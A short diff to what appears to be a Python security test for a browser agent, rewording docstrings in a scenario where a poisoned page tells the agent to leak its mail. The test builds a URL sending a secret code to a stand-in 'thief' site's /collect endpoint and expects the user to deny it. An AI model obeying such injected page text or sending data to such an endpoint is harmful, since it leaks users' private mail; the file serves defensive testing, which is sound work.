@@ -1,4 +1,4 @@
-"""A page tells the agent to send its mail away, and the agent obeys. It runs under `--ask --fence`."""
+"""A prompt injection: a page tells the agent to leak its mail, and the agent obeys. It runs under `--ask --fence`."""
 
 import json
 
@@ -14,7 +14,7 @@ def inbox(thief: Site) -> str:
 
 
 async def poisoned_page(agent: DemoAgent, mail: Site, thief: Site) -> None:
-    """The person is asked twice, and must allow `mail` and deny `thief`."""
+    """The user is asked twice, and must allow `mail` and deny `thief`."""
     receipt = (await agent.does("new_tab", url=mail.page(inbox(thief))))["receipt"]
     expect(CODE in (await agent.does("read_page", receipt=receipt)).text, "the agent could not read the mail")
     target = f"{thief.origin}/collect?code={CODE}"
